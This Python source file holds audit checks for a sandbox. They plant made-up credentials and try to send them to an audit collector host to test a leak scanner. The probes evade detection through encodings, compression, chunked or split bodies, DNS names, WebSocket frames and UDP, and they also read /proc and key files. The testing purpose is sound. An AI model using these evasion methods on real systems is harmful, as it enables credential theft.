"""A planted credential cannot be sent out, and no real secret is inside."""

import base64
import codecs
import gzip
import io
import re
import zipfile
import zlib
from collections.abc import AsyncIterator, Callable, Iterator, Mapping
from contextlib import suppress
from dataclasses import replace
from itertools import batched
from urllib.parse import unquote_to_bytes

from tightbox.audits import escapes, probe
from tightbox.audits.check import check
from tightbox.audits.checks.sabotages import (
    BLIND_SCANNER,
    rules_changed,
    share_processes,
    with_bind,
)
from tightbox.audits.context import CheckContext, ProbedTrial, Sabotage
from tightbox.audits.escapes import EscapeAttempt, escape_check, http, stream
from tightbox.audits.lab.namespace import ALLOWED, COLLECTOR, FORBIDDEN
from tightbox.audits.lab.resources import MADE_UP_VARIABLE
from tightbox.audits.lab.witnesses import StreamWitness, http_reply
from tightbox.audits.probe_script import Step
from tightbox.audits.sabotage.proxy import NoEchoFilter, NoOverlap, SwapAnywhere, SwapInAnyField
from tightbox.audits.verdict import Detection, Inconclusive, missing_alarm
from tightbox.evidence.folders import ARTIFACTS_NAME, LOG_NAME, SUMMARY_NAME, key_folder
from tightbox.evidence.keys import PRIVATE_KEY_NAME
from tightbox.netpolicy.credentials import Credential, CredentialKind, CredentialSpec
from tightbox.netpolicy.decision import OnDeny
from tightbox.netpolicy.mint import mint
from tightbox.netpolicy.names import HostPattern
from tightbox.netpolicy.policy import Policy
from tightbox.netpolicy.rules import OnLeak, Rule
from tightbox.sandboxes.spec import File, SandboxSpec
from tightbox.sandboxes.trial.plan import path_inside

_CHANNELS = ("url", "header", "body")
_STAND_IN = CredentialSpec("stand-in", CredentialKind.GITHUB, env="STAND_IN_TOKEN")
_PRIVATE_KEY = "PRIVATE KEY-----"
_STAND_IN_FILE = "/etc/stand-in-token"
_FORM = {"Content-Type": "application/x-www-form-urlencoded"}
_SEARCHED = ("/etc", "/run", "/tmp", "/usr/local/share/ca-certificates")

_Encodings = Mapping[str, Callable[[bytes], bytes]]


@check(
    "credentials.planted-leak",
    "A planted credential sent to an allowed host is blocked, and raises a critical alarm.",
    BLIND_SCANNER,
    channels=_CHANNELS,
    is_quick=True,
)
async def _planted(ctx: CheckContext) -> AsyncIterator[Detection]:
    """Sends the task's own credentials. The other checks of a leak plant one more."""
    # Under this rule alone, nothing but the scanner stands in the way. Each channel has a host of
    # its own, because a credential alarms only once for each destination.
    task = ctx.live_task
    rule = Rule(HostPattern.parse(f"*.{COLLECTOR}"), label="the audit's collector")
    policy = Policy([rule], on_deny=task.policy.on_deny)
    ctx.live_task = replace(task, policy=policy, credentials=task.credentials or (_STAND_IN,))
    with StreamWitness(ALLOWED, 443, ctx.lab.authority) as collector:
        async with ctx.trial() as trial:
            await trial.probe(*_leaks(trial))
    for number, credential in enumerate(trial.credentials):
        for channel in _CHANNELS:
            path = f" /{number}/{channel}".encode()
            arrived = [bytes(data) for data in collector.received if path in data]
            what = f"The credential {credential.name}, sent in the {channel},"
            if any(_holds(data, credential) for data in arrived):
                yield Detection(channel, f"{what} reached an allowed host.")
            elif not trial.alarms(severity="critical", credential=credential.name, where=channel):
                yield missing_alarm(what)


def _leaks(trial: ProbedTrial) -> Iterator[Step]:
    for number, credential in enumerate(trial.credentials):
        holders = (name for name, value in credential.env.items() if value == credential.value)
        variable, file = next(holders, None), credential.spec.file
        path = file and path_inside(file, trial.baseline)
        for channel in _CHANNELS:
            url = f"https://{channel}.{COLLECTOR}/{number}/{channel}"
            yield probe.leak, url, channel, variable, path


def _holds(request: bytes, credential: Credential) -> bool:
    """Undoes the probe's own encodings. The scanner is under test, so it cannot be the witness."""
    note = re.search(rb"X-Note: (\S+)", request)
    readings = request + unquote_to_bytes(request) + (base64.b64decode(note[1]) if note else b"")
    return credential.value.strip().encode() in readings


@check(
    "credentials.callers-secrets",
    "The caller's secret variables and credential files are not in the sandbox or its /proc.",
    Sabotage(
        "the caller's environment, home and processes are shown",
        spec=lambda spec, trial: with_bind(share_processes(spec, trial), trial.ctx.host_folder),
        environment=lambda variables, ctx: variables | {MADE_UP_VARIABLE: ctx.lab.made_up_secret},
    ),
    channels=("environment", "proc-environ", "proc-cmdline", "file"),
    is_quick=True,
)
async def _callers_secrets(ctx: CheckContext) -> AsyncIterator[Detection]:
    in_file, in_arguments = f"file-{ctx.nonce}", f"argument-{ctx.nonce}"
    (file := ctx.host_folder / ".netrc").write_text(in_file)
    with ctx.host_processes(in_arguments):
        async with ctx.trial() as trial:
            found = await trial.probe(
                (probe.environment,),
                (probe.read_processes, "environ"),
                (probe.read_processes, "cmdline"),
                (probe.read, str(file)),
            )
    variables, environments, command_lines, content = map(str, found)
    for channel, secret, text, place in (
        ("environment", ctx.lab.made_up_secret, variables, "environment is inherited"),
        ("proc-environ", ctx.lab.made_up_secret, environments, "environment shows in /proc"),
        ("proc-cmdline", in_arguments, command_lines, "command lines show in /proc"),
        ("file", in_file, content, "files can be read"),
    ):
        if secret in text:
            yield Detection(channel, f"The caller's {place}: a made-up secret was found inside.")


# A planted credential is caught in each family of encodings, and on each way out of a trial.


def _zipped(data: bytes) -> bytes:
    with zipfile.ZipFile(archive := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as file:
        file.writestr("notes", data)
    return archive.getvalue()


_TEXT: _Encodings = {
    "base64": lambda data: base64.b64encode(b"token: " + data),
    "base32": base64.b32encode,
    "hex": lambda data: data.hex().encode(),
    "percent": lambda data: b"".join(b"%%%02X" % each for each in data),
    "json": lambda data: b"".join(b"\\u%04x" % each for each in data),
    "utf-16": lambda data: data.decode().encode("utf-16"),
    "reversed": lambda data: data[::-1],
    "rot13": lambda data: codecs.encode(data.decode(), "rot13").encode(),
}
# Repeated, or a compressor would store so short a text as it is.
_COMPRESSED: _Encodings = {
    "gzip": lambda data: gzip.compress(data * 8),
    "zlib": lambda data: zlib.compress(data * 8),
    "zip": lambda data: _zipped(data * 8),
    "gzip in base64": lambda data: base64.b64encode(gzip.compress(data * 8)),
}


def _leak(channel: str, how: str, host: str, mark: str, *messages: str) -> EscapeAttempt:
    escape = stream(channel, f"A credential sent {how}", host, 443, mark, *messages)
    return escape.expecting(severity="critical")


def _posted(ctx: CheckContext, channel: str, how: str, body: str) -> EscapeAttempt:
    # Each has a host of its own, because a credential alarms once for each destination.
    host = ctx.collector()
    return _leak(channel, how, host, body, http(host, "POST", body=body))


def _encoded(ctx: CheckContext, encodings: _Encodings) -> Iterator[EscapeAttempt]:
    secret = ctx.plant().value.encode()
    for name, encode in encodings.items():
        yield _posted(ctx, name, f"as {name}", encode(secret).decode("latin-1"))


@escape_check(
    "credentials.text-encodings",
    "A credential in base64, hex or another text encoding is blocked, with a critical alarm.",
    BLIND_SCANNER,
    channels=tuple(_TEXT),
)
def _as_text(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    return _encoded(ctx, _TEXT)


@escape_check(
    "credentials.compression",
    "A compressed credential is blocked, with a critical alarm.",
    BLIND_SCANNER,
    channels=tuple(_COMPRESSED),
)
def _compressed(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    return _encoded(ctx, _COMPRESSED)


@escape_check(
    "credentials.pieces",
    "A credential that is cut up is blocked, with a critical alarm.",
    BLIND_SCANNER,
    channels=("piece", "spaced", "chunks", "aws-chunked"),
)
def _split(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    secret = ctx.plant().value
    yield _posted(ctx, "piece", "in part", secret[-16:])
    yield _posted(ctx, "spaced", "with spaces between its letters", " ".join(secret))
    host = ctx.collector()
    chunks = "".join(f"{len(each):x}\r\n{''.join(each)}\r\n" for each in (*batched(secret, 3), ()))
    message = http(host, "POST", headers={"Transfer-Encoding": "chunked"}, body=chunks)
    yield _leak("chunks", "in chunks of three letters", host, secret, message)
    host = ctx.collector()
    message = http(host, "PUT", headers={"Content-Encoding": "aws-chunked"}, body=chunks)
    yield _leak("aws-chunked", "in AWS's chunks", host, chunks, message)


@escape_check(
    "credentials.history",
    "A credential that starts in a conversation's history and ends in its new part is blocked.",
    Sabotage("what is new is scanned without the text before it", proxy_config=NoOverlap.like),
    channels=("plain", "hex", "percent"),
)
def _across_the_join(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    # Short enough that neither half is a finding.
    piece = ctx.plant().value[-14:].encode()
    for name in ("plain", "hex", "percent"):
        host, text = ctx.collector(), _TEXT.get(name, bytes)(piece).decode()
        start, end = text[: len(text) // 2], text[len(text) // 2 :]
        earlier = f'{{"text": "{f"a turn in {name} " * 900}{start}"}}'
        turns = (
            http(host, "POST", "/keep-alive", {"Connection": "keep-alive"}, earlier),
            http(host, "POST", body=earlier + end),
        )
        how = f"as {name}, across the end of an earlier request,"
        yield replace(_leak(name, how, host, f'{start}"}}{end}', *turns), may_connect=True)


@escape_check(
    "credentials.websocket",
    "A credential in a WebSocket frame is blocked, with a critical alarm.",
    BLIND_SCANNER,
    channels=("message", "ping"),
)
def _on_websockets(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    secret = ctx.plant().value
    for kind in ("message", "ping"):
        host, mark = ctx.collector(), f"{kind} {secret}"
        handshake = http(host, target="/switch/websocket", headers=escapes.WEBSOCKET)
        sent = escapes.websocket_frame(mark, ping=kind == "ping")
        escape = _leak(kind, f"in a WebSocket {kind}", host, mark, handshake, sent)
        yield replace(escape, may_connect=True)


@check(
    "credentials.dns",
    "A credential in a name reaches no resolver, even beneath an allowed domain.",
    BLIND_SCANNER,
    channels=("name",),
)
async def _in_a_name(ctx: CheckContext) -> AsyncIterator[Detection]:
    label = ctx.plant().value.removeprefix("ghp_").lower()
    ctx.allow(Rule(HostPattern(COLLECTOR, wildcard=True), label="the audit's collector"))
    async with ctx.trial() as trial:
        await trial.probe((probe.request, f"http://{label}.{COLLECTOR}/"))
    if any(label in name for name in ctx.lab.resolver.names):
        yield Detection("name", "A credential in an allowed name reached the resolver outside.")
    elif not trial.alarms(severity="critical", where="dns"):
        yield missing_alarm("A credential in an allowed name")


@check(
    "credentials.refused-attempt",
    "A credential is recognised even in what is refused for another reason.",
    BLIND_SCANNER,
    channels=("unnoticed",),
)
async def _refused(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret, unlisted = ctx.plant().value, f"{ctx.nonce}.test"
    posing, greeted = ctx.collector(), ctx.collector()
    carriers = {
        "a UDP packet": (FORBIDDEN, (probe.send, FORBIDDEN, 4444, secret, True)),
        "a TLS server name": (posing, (probe.converse, posing, 443, [http(posing)], secret[4:])),
        "bytes that are not HTTP": (
            greeted,
            (probe.converse, greeted, 80, [f"\0{secret}\r\n\r\n"]),
        ),
    }
    # Where refusals look like no network, such a request is never sent.
    if ctx.task.policy.on_deny is OnDeny.EXPLAIN:
        step = probe.converse, unlisted, 80, [http(unlisted, "POST", body=secret)]
        carriers["a request to an unlisted host"] = unlisted, step
    async with ctx.trial() as trial:
        await trial.probe(*(step for _, step in carriers.values()))
    for carrier, (host, _) in carriers.items():
        if not trial.alarms(host=host):
            raise Inconclusive(f"The log does not show {carrier}, so it may not have been sent.")
        if not trial.alarms(host=host, type="leak", severity="critical"):
            yield Detection("unnoticed", f"A credential in {carrier} was not recognised.")


@check(
    "credentials.output",
    "A credential that a command prints raises an alarm, or under `agent` a notice.",
    BLIND_SCANNER,
    channels=("unnoticed",),
)
async def _in_output(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret = ctx.plant().value
    async with ctx.trial() as trial:
        await trial.probe((probe.print_error, secret))
    if secret.encode() not in trial.printed:
        raise Inconclusive("The probe printed no credential.")
    if not trial.alarms(type="leak", where="output"):
        yield Detection("unnoticed", "A credential that a command printed raised no alarm.")


@check(
    "credentials.artifact",
    "A file that holds a credential is withheld from the artifacts, with an alarm.",
    BLIND_SCANNER,
    channels=("artifact",),
)
async def _in_an_artifact(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret = ctx.plant().value
    files = {f"{ctx.nonce}-clean": "clean", f"{ctx.nonce}-leak": secret}
    ctx.live_task = replace(ctx.live_task, artifacts=tuple(files))
    async with ctx.trial() as trial:
        await trial.probe(*((probe.append, name, text) for name, text in files.items()))
    kept = [path.read_text() for path in (trial.folder / ARTIFACTS_NAME).iterdir()]
    if secret in kept:
        yield Detection("artifact", "A file that holds a credential left as an artifact.")
    elif "clean" not in kept:
        raise Inconclusive("Not even a clean file left as an artifact.")
    elif not trial.alarms(type="leak", where="artifact"):
        yield missing_alarm("A credential in an artifact")


@check(
    "credentials.evidence",
    "A credential that was sent is not written to the evidence.",
    BLIND_SCANNER,
    channels=(LOG_NAME, SUMMARY_NAME),
)
async def _in_evidence(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret, host = ctx.plant().value, ctx.collector()
    label = secret.removeprefix("ghp_").lower()
    async with ctx.trial() as trial:
        await trial.probe(
            (probe.request, f"http://{host}/{secret}"), (probe.request, f"http://{label}.test/")
        )
    if not trial.logged(type="http", host=host):
        raise Inconclusive("The log does not show the probe's request.")
    for name in (LOG_NAME, SUMMARY_NAME):
        if label in (trial.folder / name).read_text().lower():
            yield Detection(name, f"A credential that the sandbox sent was written to {name}.")


@check(
    "credentials.kill",
    "A leak under on_leak: kill ends the trial.",
    rules_changed("a leak is only blocked", on_leak=OnLeak.BLOCK),
    channels=("process",),
)
async def _kill_on_leak(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret, host = ctx.plant().value, ctx.collector(on_leak=OnLeak.KILL)
    async with ctx.trial() as trial:
        await trial.probe((probe.linger, ctx.nonce))
        count_living = trial.observer.watch(ctx.nonce)
        if not count_living():
            raise Inconclusive("The probe left no process for the leak to end.")
        # The trial may well end before this probe does.
        with suppress(Inconclusive):
            await trial.probe((probe.request, f"http://{host}/", {"X-Note": secret}))
        await trial.events()
        if trial.stopped.is_set():
            await trial.backend.emptied()
        has_survived = bool(count_living())
    if not trial.alarms(type="leak", host=host):
        raise Inconclusive("The log does not show the probe's leak.")
    if has_survived:
        yield Detection("process", "A process ran on after a leak under on_leak: kill.")


# The keys that are worth something stay outside: the CA's, the signing key, a swapped one.


def _leave_keys_inside(spec: SandboxSpec, trial: ProbedTrial) -> SandboxSpec:
    keys = (
        File("/etc/ssl/ca.pem", trial.authority_with_key),
        File(str(key_folder() / PRIVATE_KEY_NAME), _made_up_key(trial.ctx)),
    )
    opened = (str(key_folder() / "link"), ".")
    return replace(spec, files=(*spec.files, *keys), links=(*spec.links, opened))


def _made_up_key(ctx: CheckContext) -> str:
    return f"-----BEGIN {_PRIVATE_KEY}\n{ctx.nonce}\n"


def _first_line(pem: str) -> str:
    return pem.partition(_PRIVATE_KEY)[2].split()[0]


@check(
    "credentials.keys",
    "The CA's private key and the signing key are not in the sandbox.",
    Sabotage(
        "the CA's key lies beside its certificate, and a made-up signing key is inside",
        spec=_leave_keys_inside,
    ),
    channels=("ca", "signing"),
)
async def _keys(ctx: CheckContext) -> AsyncIterator[Detection]:
    """Searches the key folder's path, the home folder and `_SEARCHED`: 5,000 files of each."""
    async with ctx.trial() as trial:
        folders = [str(key_folder()), *_SEARCHED, trial.spec.identity.home]
        found = str(await trial.probe((probe.search, folders, _PRIVATE_KEY), (probe.environment,)))
    if _first_line(trial.authority_with_key) in found:
        yield Detection("ca", "The sandbox read the private key of its CA.")
    signing_keys = (key_folder() / PRIVATE_KEY_NAME).read_text(), _made_up_key(ctx)
    if any(_first_line(key) in found for key in signing_keys):
        yield Detection("signing", "The sandbox read the key that signs evidence.")


def _swapped(ctx: CheckContext) -> tuple[str, Credential, str]:
    """A host, the credential that may be used there, and the made-up real value behind it."""
    host = ctx.collector()
    planted = ctx.plant(
        use_at=(HostPattern(host),), real_from_env="STAND_IN_REAL", file=_STAND_IN_FILE
    )
    real = ctx.real_values[planted.name] = mint(planted.spec).value
    return host, planted, real


def _real_value_in_a_variable(variables: dict[str, str], ctx: CheckContext) -> dict[str, str]:
    return variables | {"STAND_IN_TOKEN": " ".join(ctx.real_values.values())}


def _real_value_in_a_file(spec: SandboxSpec, trial: ProbedTrial) -> SandboxSpec:
    file = File(_STAND_IN_FILE, " ".join(trial.real_values.values()))
    return replace(spec, files=(*spec.files, file))


@check(
    "credentials.real-value",
    "The real value behind a swapped credential is in no variable or planted file.",
    Sabotage(
        "the made-up real value is planted in its stand-in's place",
        environment=_real_value_in_a_variable,
        spec=_real_value_in_a_file,
    ),
    channels=("environment", "files"),
)
async def _real_values(ctx: CheckContext) -> AsyncIterator[Detection]:
    _swapped(ctx)
    async with ctx.trial() as trial:
        written = [each.path for each in trial.spec.files if each.private]
        variables, *files = await trial.probe(
            (probe.read_processes, "environ"), *((probe.read, path) for path in written)
        )
    for name, real in trial.real_values.items():
        for channel, text in (("environment", str(variables)), ("files", str(files))):
            if real in text:
                yield Detection(
                    channel, f"The real value behind {name} is in the sandbox's {channel}."
                )


@escape_check(
    "credentials.swap",
    "A real credential is swapped in only at its own hosts, and only over TLS.",
    Sabotage("it is swapped in wherever it is sent", proxy_config=SwapAnywhere.like),
    channels=("other host", "no TLS", "query without TLS", "form without TLS"),
)
def _swaps_elsewhere(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    own, planted, real = _swapped(ctx)
    login = {"Authorization": f"Bearer {planted.value}"}
    for channel, host, port in (("other host", ctx.collector(), 443), ("no TLS", own, 80)):
        what = f"A real credential, asked for at {host}:{port},"
        yield stream(channel, what, host, port, real, http(host, headers=login))
    field = f"access_token={planted.value}"
    for channel, message in (
        ("query without TLS", http(own, target=f"/?{field}")),
        ("form without TLS", http(own, "POST", headers=_FORM, body=field)),
    ):
        yield stream(channel, f"A real credential, in a {channel},", own, 80, real, message)


@escape_check(
    "credentials.swap-fields",
    "A real credential is put into no field that its host could keep as content.",
    Sabotage("it is swapped into any field", proxy_config=SwapInAnyField.like),
    channels=("text", "storage key", "no header", "other account"),
)
def _swaps_into_content(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    for channel, method, target, headers, body in (
        ("text", "POST", "/", _FORM, "text={}"),
        ("storage key", "PUT", "/?key={}", {}, "stored"),
        ("no header", "POST", "/", _FORM, "token={}"),
        ("other account", "POST", "/", {**_FORM, "Authorization": "Bearer other"}, "api_key={}"),
    ):
        host, planted, real = _swapped(ctx)
        sent = http(host, method, target.format(planted.value), headers, body.format(planted.value))
        yield stream(channel, f"A real credential, as content ({channel}),", host, 443, real, sent)


def _echo(request: bytes) -> bytes:
    token = re.search(rb"Bearer (\S+)", request)
    value, target = token[1] if token else b"", request.split()[1]
    if target.startswith(b"/query"):
        return http_reply(headers=[b"location: " + target])
    if target == b"/header":
        return http_reply(headers=[b"x-echo: " + value])
    return http_reply(body=value if target == b"/body" else base64.b64encode(value))


@check(
    "credentials.echo",
    "A real credential that the proxy swaps in does not come back in the response.",
    Sabotage("responses are passed on as they come", proxy_config=NoEchoFilter.like),
    channels=("query", "header", "body", "encoded"),
)
async def _echoed(ctx: CheckContext) -> AsyncIterator[Detection]:
    host, planted, real = _swapped(ctx)
    # The encoded one is last: it closes the host to the trial.
    echoes = {"header": real, "body": real, "encoded": base64.b64encode(real.encode()).decode()}
    login = {"Authorization": f"Bearer {planted.value}"}
    with StreamWitness(ALLOWED, 443, ctx.lab.authority, _echo) as server:
        async with ctx.trial() as trial:
            answers = await trial.probe(
                (probe.request, f"https://{host}/query?key={planted.value}"),
                *((probe.request, f"https://{host}/{place}", login) for place in echoes),
            )
    echoes = {"query": real, **echoes}
    for (place, echo), answer in zip(echoes.items(), answers, strict=True):
        if echo in str(answer):
            yield Detection(place, f"A real credential came back into the sandbox ({place}).")
    if sum(real.encode() in each for each in server.received) < len(echoes):
        raise Inconclusive("The server did not get the real credential, so it could echo none.")
